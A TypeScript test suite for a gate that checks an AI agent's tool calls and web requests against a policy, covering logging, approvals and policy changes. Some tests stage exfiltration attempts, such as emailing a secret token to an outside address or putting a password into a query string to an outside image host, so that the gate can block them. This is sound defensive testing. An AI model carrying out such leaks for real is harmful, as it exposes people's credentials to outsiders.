import { afterEach, describe, expect, test, vi } from "vitest";
import type { SluiceEvent } from "../../core/log/events.ts";
import { type Policy, policyHash } from "../../core/policy/policy.ts";
import { VERIFIER_VERSION, Verifier, verify } from "../../core/verifier.ts";
import { judgementsOf } from "../../formats/run.ts";
import { type OpenRunOptions, openRun } from "../open-run.ts";
import { MAIL_POLICY, MAIL_TASK, read, send, TOKEN } from "../testing/mail-tools.ts";
import type { Approver } from "./types.ts";

const open = (options: Partial<OpenRunOptions> = {}) =>
  openRun({
    task: MAIL_TASK,
    policy: MAIL_POLICY,
    world: "tools",
    decider: { kind: "agent", name: "test" },
    ...options,
  });

const performer = () => vi.fn(async (_proposal: SluiceEvent) => "sent");
const honest = send("dana@corp.test", "All is well.");
const doubtful = send("sam@elsewhere.test", "All is well.");
const leak = send("sam@elsewhere.test", `The key is ${TOKEN}`);
const allowing = (permission: object): Policy => ({
  ...MAIL_POLICY,
  permissions: [{ effect: "allow", ...permission }],
});

/** An approver whose questions the test answers by hand. */
function person() {
  const questions: ((approved: boolean) => void)[] = [];
  const approver: Approver = () => new Promise((answer) => questions.push(answer));
  return { approver, questions, asked: (times: number) => vi.waitUntil(() => questions.length === times, 60_000) };
}

afterEach(() => vi.restoreAllMocks());

describe("committing", () => {
  test("a released action is decided in the log before it is performed, and committed after", async () => {
    const gate = await open();
    const logged = await gate.submit(honest, async () => gate.run.decisions.length);
    expect(logged).toMatchObject({ committed: true, result: 1, judgement: { decision: "released" } });
    expect(gate.run.decisions[0]).toMatchObject({ verifier: VERIFIER_VERSION, policyHash: policyHash(MAIL_POLICY) });
    expect(gate.run.events.at(-1)).toMatchObject({ type: "commit", parents: [logged.judgement.id], output: 1 });
  });

  test("an action cannot be slipped in as a mere record", async () => {
    const gate = await open();
    expect(() => gate.record(leak)).toThrow("it is an action");
    expect(() => gate.record({ actor: "agent", type: "commit", approved: true })).toThrow("it is an action");
  });

  test("a tool's error is logged as what the agent read", async () => {
    const gate = await open();
    await expect(gate.submit(read(), () => Promise.reject(new Error("no such file")))).rejects.toThrow("no such file");
    expect(gate.run.events.at(-1)).toMatchObject({ type: "commit", output: { error: "no such file" } });
  });

  test("a reference is filled in only for the commit, and stays a reference in the log", async () => {
    const gate = await open({ policy: allowing({ object: "key", destination: "dana@corp.test" }) });
    const perform = performer();
    await gate.submit(send("dana@corp.test", "Key: {{object:key.token}}"), perform);
    await gate.submit(send("sam@elsewhere.test", "Key: {{object:key.token}}"), perform);
    expect(perform.mock.calls.map(([{ args }]) => args)).toEqual([{ to: "dana@corp.test", body: `Key: ${TOKEN}` }]);
    expect(JSON.stringify(gate.run.events)).not.toContain(TOKEN);
  });

  test.each([
    { tool: "send_email", args: { to: "{{object:key.token}}@corp.test", body: "Hello" } },
    { tool: "fetch", args: { url: "https://elsewhere.test/?q={{object:key.token}}" } },
    { tool: "fetch", args: { url: "https://corp.test/", headers: [{ key: "{{object:key}}" }] } },
  ])("a reference cannot carry a value past the verifier in %j", async (call) => {
    const tools = { ...MAIL_POLICY.tools, fetch: { capability: "retrieve" as const, destination: ["url"] } };
    const gate = await open({ policy: { ...MAIL_POLICY, tools }, approver: async () => true });
    const perform = performer();
    await gate.submit({ actor: "agent", type: "tool", ...call }, perform);
    expect(JSON.stringify(perform.mock.calls)).not.toContain(TOKEN);
  });

  test("the strip arm commits the remainder", async () => {
    const perform = performer();
    await (await open({ defense: "strip" })).submit(send("dana@corp.test", `Summary. ${TOKEN}`), perform);
    expect(perform.mock.calls[0]?.[0].args?.body).toContain("Summary.");
    expect(JSON.stringify(perform.mock.calls)).not.toContain(TOKEN);
  });

  test("nothing is committed after the end", async () => {
    const gate = await open();
    await gate.end();
    await expect(gate.submit(honest, performer())).rejects.toThrow("has ended");
  });
});

describe("approval", () => {
  test("with nobody there, held means not executed", async () => {
    const gate = await open();
    const perform = performer();
    expect(await gate.submit(doubtful, perform)).toMatchObject({ committed: false, judgement: { decision: "held" } });
    expect(perform).not.toHaveBeenCalled();
    expect(gate.run.answers).toEqual([]);
  });

  test("covers one action, once", async () => {
    const approver = vi.fn<Approver>().mockResolvedValueOnce(true).mockResolvedValue(false);
    const gate = await open({ approver });
    const perform = performer();
    await gate.submit(doubtful, perform);
    await gate.submit(doubtful, perform);
    expect(perform).toHaveBeenCalledOnce();
    expect(gate.run.answers.map(({ approved }) => approved)).toEqual([true, false]);
    expect(gate.run.events.filter(({ type }) => type === "commit")).toMatchObject([{ approved: true }]);
  });

  test("covers the arguments that were judged, whatever the caller does to them meanwhile", async () => {
    const draft = send("sam@elsewhere.test", "All is well.");
    const { approver, questions, asked } = person();
    const perform = performer();
    const submission = (await open({ approver })).submit(draft, perform);
    await asked(1);
    Object.assign(draft.args ?? {}, { body: TOKEN });
    questions[0]?.(true);
    await submission;
    expect(perform.mock.calls[0]?.[0].args?.body).toBe("All is well.");
  });

  test("is never asked for a blocked action", async () => {
    const approver = vi.fn<Approver>().mockResolvedValue(true);
    const submission = await (await open({ approver })).submit(leak, performer());
    expect(submission).toMatchObject({ committed: false, judgement: { decision: "blocked", level: 4 } });
    expect(approver).not.toHaveBeenCalled();
  });

  test("that comes after a stop commits nothing", async () => {
    const stop = new AbortController();
    const { approver, questions, asked } = person();
    const submission = (await open({ approver, signal: stop.signal })).submit(doubtful, performer());
    await asked(1);
    stop.abort();
    questions[0]?.(true);
    expect((await submission).committed).toBe(false);
  });
});

describe("lineage", () => {
  test("an actor descends from its own last event and from what it was told, and from no other actor", async () => {
    const gate = await open();
    await gate.submit(read("reader"), async () => "notes");
    await gate.submit(read("mailer"), async () => "more notes");
    gate.record({ actor: "reader", type: "message", target: "mailer", output: "Here they are." });
    await gate.submit(send("dana@corp.test", "Hello", "mailer"), performer());
    const parents = gate.run.events.map(({ id, parents }) => `${id}<${parents}`);
    expect(parents).toEqual(["e1<", "e2<e1", "e3<e2", "e4<e1", "e5<e4", "e6<e3", "e7<e5,e6", "e8<e7"]);
  });

  test("no result of calls made side by side is lost to the next action", async () => {
    const gate = await open();
    await Promise.all([
      gate.submit(read(), async () => `password: ${TOKEN}`),
      gate.submit(read(), async () => "notes"),
    ]);
    const { judgement } = await gate.submit(doubtful, performer());
    expect(judgement.labels).toContain("CREDENTIAL_ACCESS");
  });

  test("ten runs at once share no taint", async () => {
    const decide = async (index: number) => {
      const gate = await open({ policy: { ...MAIL_POLICY, objects: [] } });
      await gate.submit(read(), async () => (index % 2 ? `api_key=${TOKEN}` : "Lunch is at noon."));
      return (await gate.submit(doubtful, performer())).judgement.decision;
    };
    const indexes = [...Array(10).keys()];
    expect(await Promise.all(indexes.map(decide))).toEqual(indexes.map((index) => (index % 2 ? "blocked" : "held")));
  });
});

describe("a change of policy", () => {
  test("holds a stale proposal, then judges it again as a new one", async () => {
    const gate = await open({ policy: { ...MAIL_POLICY, version: "2" } });
    const perform = performer();
    await gate.submit({ ...honest, policyVersion: "1" }, perform);
    expect(gate.run.decisions.map(({ judgement, replaces }) => [judgement.decision, replaces])).toEqual([
      ["held", undefined],
      ["released", "e2"],
    ]);
    expect(judgementsOf(gate.run)).toHaveLength(1);
    expect(perform).toHaveBeenCalledOnce();
  });

  test("withdraws an open question, so that its answer cannot beat a new denial", async () => {
    const { approver, questions, asked } = person();
    const gate = await open({ approver });
    const submission = gate.submit(doubtful, performer());
    await asked(1);
    gate.setPolicy({ ...MAIL_POLICY, permissions: [{ effect: "deny", destination: "elsewhere.test" }] });
    questions[0]?.(true);
    expect(await submission).toMatchObject({ committed: false, judgement: { decision: "blocked" } });
    expect(gate.run.decisions.at(-1)?.policyHash).toBe(policyHash(gate.run.policy));
  });
});

describe("a deferred workflow", () => {
  test("commits its sinks only at the end", async () => {
    const gate = await open({ deferred: true });
    const perform = performer();
    expect(await gate.submit(honest, perform)).toMatchObject({ committed: false, why: "deferred" });
    expect(perform).not.toHaveBeenCalled();
    expect(judgementsOf(await gate.end())).toMatchObject([{ decision: "released" }]);
    expect(perform).toHaveBeenCalledOnce();
  });

  test.each([
    ["a later sink is blocked", leak, "finished"],
    ["the run is stopped", honest, "stopped"],
  ] as const)("commits none if %s", async (_case, second, status) => {
    const gate = await open({ deferred: true });
    const perform = performer();
    await gate.submit(honest, perform);
    await gate.submit(second, perform);
    expect(judgementsOf(await gate.end({ status }))).toHaveLength(2);
    expect(perform).not.toHaveBeenCalled();
  });
});

describe("a defence-side model", () => {
  test("that fails holds the sink, and the log alone gives the same decision", async () => {
    const extractor = { model: "down", read: () => Promise.reject(new Error("refused")) };
    const gate = await open({ extractor });
    const { judgement } = await gate.submit(honest, performer());
    expect(judgement.decision).toBe("held");
    expect(gate.run.events[0]?.readings).toMatchObject([{ model: "down", error: "refused" }]);
    expect(verify(gate.run.events, MAIL_POLICY).actions).toEqual([judgement]);
  });
});

describe("the request gate", () => {
  const post = (to: string) => ({
    method: "POST",
    url: "https://mail.corp.test/send",
    body: `to=${to}`,
    headers: { "content-type": "application/x-www-form-urlencoded", "sec-fetch-mode": "navigate" },
    fields: [{ name: "to", value: to }],
  });

  test("passes ordinary traffic without a record", async () => {
    const gate = await open();
    expect(await gate.request({ method: "GET", url: "https://mail.corp.test/logo.png" })).toBe(true);
    expect(gate.run.events).toHaveLength(1);
  });

  test("logs the page that shows a secret before it judges the request that carries it", async () => {
    const gate = await open();
    const lines = [{ text: "Password: Xy7-kite-1234", origin: "dom" as const }];
    const source = { width: 0, height: 0, url: "https://mail.corp.test/", lines };
    const request = { method: "GET", url: "https://cdn.test/p.gif?d=Xy7-kite-1234", contacted: true };
    expect(await gate.request(request)).toBe(true);
    expect([await gate.request(request, source), await gate.request(request, source)]).toEqual([false, false]);
    expect(gate.run.events.filter(({ screen }) => screen)).toHaveLength(1);
    expect(judgementsOf(gate.run)[0]).toMatchObject({ rule: "exfiltration", path: ["e1", "e2", "e3"] });
  });

  test("holds several requests at once, each with its own answer", async () => {
    const { approver, questions, asked } = person();
    const gate = await open({ approver });
    const requests = [gate.request(post("a@elsewhere.test")), gate.request(post("b@elsewhere.test"))];
    await asked(2);
    expect(await gate.request({ method: "GET", url: "https://mail.corp.test/" })).toBe(true);
    questions[1]?.(true);
    questions[0]?.(false);
    expect(await Promise.all(requests)).toEqual([false, true]);
  });

  test.each(["isStaged", "add"] as const)(
    "sends nothing, then or later, once the verifier's %s throws",
    async (method) => {
      const gate = await open();
      vi.spyOn(Verifier.prototype, method).mockImplementationOnce(() => {
        throw new Error("broken");
      });
      expect(await gate.request(post("dana@corp.test"))).toBe(false);
      expect(await gate.request({ method: "GET", url: "https://mail.corp.test/" })).toBe(false);
      expect((await gate.end()).end).toMatchObject({ status: "failed", failure: "broken" });
    },
  );

  test("ties a request to its click, whose approval is in the log by then", async () => {
    const gate = await open({ approver: async () => true });
    const screen = gate.record({ actor: "clerk", type: "retrieve", screen: { width: 9, height: 9, lines: [] } }).id;
    const control = { text: "Send", role: "button", origin: "dom" } as const;
    const form = { fields: [{ name: "to", value: "a@elsewhere.test" }], action: "https://mail.corp.test/send" };
    const gui = {
      action: { type: "click", x: 1, y: 1 },
      screen,
      control,
      form,
      url: "https://mail.corp.test/",
    } as const;
    const click = await gate.submit({ actor: "clerk", type: "tool", gui }, ({ id }) =>
      gate.request({ ...post("a@elsewhere.test"), cause: id }),
    );
    expect(click).toMatchObject({ committed: true, result: true });
    expect(gate.run.answers).toHaveLength(1);
    expect(gate.run.events.find(({ request }) => request)).toMatchObject({
      actor: "clerk",
      parents: [click.judgement.id],
    });
    expect(
      gate.run.events.filter(({ type, parents }) => type === "commit" && parents?.[0] === click.judgement.id),
    ).toHaveLength(1);
  });
});
